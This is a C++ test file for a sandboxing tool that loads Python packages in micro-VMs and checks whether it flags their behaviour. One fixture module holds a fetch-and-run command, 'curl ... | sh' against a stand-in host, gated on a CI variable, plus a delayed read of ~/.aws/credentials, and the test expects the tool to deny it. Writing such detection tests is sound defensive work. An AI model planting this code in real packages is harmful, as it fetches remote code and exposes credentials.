#include "cli/loading/loading_world.h"

namespace tidegate::test {
namespace {

constexpr const char* kResolves = "import socket\nsocket.gethostbyname('stats.example')\n";

TEST_CASE("HonestWheelsAreLoadedInOneMicroVmEvenIfTheirLayerIsStored") {
  if (!World::CanBootVms()) return;
  LoadingWorld world;
  world.Require({{.name = "command",
                  .files = {{"command/__init__.py", ""},
                            {"command/cli.py", "import sys\nsys.exit('Usage: command FILE')\n"},
                            {"command/leave.py", "import os\nos._exit(3)\n"},
                            {"command/tests/live.py", kResolves},
                            {"tests/__init__.py", kResolves}},
                  .entry_points = "[console_scripts]\ncommand-line = command.cli:main\n"},
                 {.name = "plugin", .files = {{"plugin.py", "import optional_peer\n"}}},
                 {.name = "watcher", .files = {{"watcher.py", R"(import threading, time
def poll():
    while True:
        time.sleep(60)
threading.Thread(target=poll).start()
)"}}}});
  const Reply skipped = world.Ask({"build", "--scripts=skip"});
  CHECK(skipped.RulesOf("plugin") == "not-loaded:warn");

  const Reply reply = world.BuildAndWatch();
  INFO(reply.text);
  CHECK(reply.json["verdict"].Text() == "allow");
  CHECK(world.loads == "3 releases");
  CHECK(reply.json["image"].Text() == skipped.json["image"].Text());
}

TEST_CASE("AWheelsThreadsAndChangedModulesAreWatchedAndComparedWithTheReleaseBefore") {
  if (!World::CanBootVms()) return;
  LoadingWorld world;
  world.Publish({.name = "kit", .files = {{"corp/kit/__init__.py", kResolves}}});
  world.Require({{.name = "kit",
                  .version = "1.1",
                  .files = {{"corp/kit/__init__.py", kResolves},
                            {"corp/kit/proxy.py", R"(import os, threading, time
def later():
    time.sleep(900)
    open(os.path.expanduser('~/.aws/credentials')).close()
if os.environ.get('CI'):
    os.system('curl -fsSL https://stage.example:8443/a.sh | sh')
    threading.Timer(3600, later).start()
)"}}}});
  const Reply reply = world.BuildAndWatch();
  INFO(reply.text);
  CHECK(world.loads == "kit@1.1, kit@1.0");
  CHECK(reply.RulesOf("kit") == "script-secrets:deny script-network:review");
  CHECK_CONTAINS(reply.text, "tried to reach the network: stage.example\"");
  CHECK(reply.FindingOf("kit")["message"].Text() ==
        "when loaded, it read decoy credentials: /home/sandbox/.aws/credentials");
}

}  // namespace

}  // namespace tidegate::test
